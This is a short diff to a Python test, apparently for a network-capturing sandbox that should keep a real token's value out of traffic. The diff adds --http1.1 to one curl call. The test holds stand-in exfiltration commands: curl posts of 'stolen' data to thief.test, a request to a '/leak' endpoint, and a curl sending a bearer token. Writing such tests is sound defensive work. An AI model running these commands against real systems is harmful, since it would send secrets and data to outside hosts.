@@ -36,7 +36,7 @@ def test_a_capture_has_the_sandboxs_side_and_no_real_value(api, policy, toolbox_
     api.routes["/large"] = replying(b"a" * 5_000_000)
     with Sandbox(policy, image=toolbox_image, environ={"TOKEN": KEY}, capture=True) as box:
         placeholder = box.exec("printenv TOKEN").stdout.strip()
-        box.exec(f'curl -H "authorization: Bearer $TOKEN" -d sent https://{HOST}/echo')
+        box.exec(f'curl --http1.1 -H "authorization: Bearer $TOKEN" -d sent https://{HOST}/echo')
         box.exec("curl https://open.example.test/leak https://open.example.test/large")
         box.exec("curl -d stolen -H 'content-type: a/b; charset=hex' https://thief.test")
         box.exec(["python", "-c", SOCKET])
